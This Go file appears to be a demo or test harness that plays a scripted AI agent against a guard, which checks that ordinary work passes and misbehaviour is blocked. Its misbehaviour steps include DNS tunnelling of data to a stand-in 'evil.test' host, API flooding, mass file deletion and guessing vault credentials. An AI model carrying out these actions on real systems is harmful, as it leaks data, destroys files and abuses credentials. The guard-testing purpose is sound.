package demo

import (
	"context"
	"crypto/sha256"
	"fmt"
	"io"
	"net/http"
)

// step is one thing that the agent does again and again, until it is refused.
type step struct {
	title string
	times int
	do    action
}

func (a *Agent) ordinaryWork() []step {
	sites := []string{"registry.example.org", "docs.example.org", "git.example.com"}
	return []step{
		{"looks up a few sites", 30, a.lookUp(func(i int) string { return sites[i%len(sites)] })},
		{"installs packages", 1000, a.fetch(http.MethodGet, sites[0], "/packages/")},
		{"reads files with a tool", 50, a.callTool("read_file")},
		{"uses its Git credential", 5, a.useCredential(func(int) string { return "git/deploy" })},
		{"asks a model", 3, a.chat},
	}
}

func (a *Agent) misbehaviour() []step {
	return []step{
		{"tunnels a file out through DNS", 100, a.lookUp(func(i int) string { return fmt.Sprintf("%.24x.evil.test", sha256.Sum256([]byte{byte(i)})) })},
		{"floods an API with writes", 2000, a.fetch(http.MethodPost, "api.example.com", "/tickets/")},
		{"deletes file after file", 100, a.callTool("delete_file")},
		{"tries every credential", 100, a.useCredential(func(i int) string { return fmt.Sprint("vault/secret-", i) })},
		{"loops on a model", 100, a.chat},
	}
}

// Run plays the script and reports each step. It fails if ordinary work is
// refused, if misbehaviour is not, or if something refused reaches its upstream.
func (a *Agent) Run(ctx context.Context, out io.Writer) error {
	defer a.connect()()
	for _, act := range []struct {
		title   string
		steps   []step
		stopped bool
	}{{"The agent does ordinary work.", a.ordinaryWork(), false}, {"Then it misbehaves.", a.misbehaviour(), true}} {
		fmt.Fprintf(out, "\n%s\n", act.title)
		for _, s := range act.steps {
			fmt.Fprintf(out, "\n  It %s.\n", s.title)
			stopped, err := a.play(ctx, out, s)
			if err != nil {
				return fmt.Errorf("as the agent %s: %w", s.title, err)
			}
			if stopped != act.stopped {
				return fmt.Errorf("as the agent %s: stopped is %t, and should not be", s.title, stopped)
			}
		}
	}
	return nil
}

func (a *Agent) play(ctx context.Context, out io.Writer, s step) (stopped bool, err error) {
	before, allowed, refusal := a.World.reached.Load(), 0, ""
	for allowed < s.times {
		if refusal, err = s.do(ctx, allowed); err != nil {
			return false, err
		} else if refusal != "" {
			break
		}
		allowed++
	}
	fmt.Fprintf(out, "    allow  %d times\n", allowed)
	if refusal != "" {
		fmt.Fprintf(out, "    block  %s\n", refusal)
	}
	if reached := a.World.reached.Load() - before; reached != int64(allowed) {
		return false, fmt.Errorf("%d were allowed, but %d reached the upstream", allowed, reached)
	}
	return refusal != "", nil
}
